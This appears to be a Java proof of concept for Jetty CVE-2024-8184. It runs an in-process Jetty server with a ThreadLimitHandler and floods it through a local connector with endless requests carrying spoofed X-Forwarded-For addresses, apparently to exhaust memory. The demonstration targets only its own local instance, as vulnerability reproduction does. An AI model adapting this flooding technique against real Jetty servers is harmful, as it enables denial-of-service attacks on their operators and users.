import org.eclipse.jetty.server.*;
import org.eclipse.jetty.server.handler.*;

// Jetty, CVE-2024-8184: ThreadLimitHandler keeps a record of each client's address. No socket is used.
class Visitors {
    public static void main(String[] words) throws Exception {
        var server = new Server();
        var connector = new LocalConnector(server);
        var limit = new ThreadLimitHandler("X-Forwarded-For");
        limit.setHandler(new DefaultHandler());
        server.addConnector(connector);
        server.setHandler(limit);
        server.start();
        System.out.println("ready");
        for (int n = 0;; Thread.sleep(20)) {
            var client = connector.connect();
            for (int i = 0; i < 10; i++, n++) {
                String address = "10." + (n >> 16 & 255) + "." + (n >> 8 & 255) + "." + (n & 255);
                client.addInput("GET /a HTTP/1.1\r\nHost: shop\r\nX-Forwarded-For: " + address + "\r\n\r\n");
                client.getResponse();
            }
            client.close();
        }
    }
}
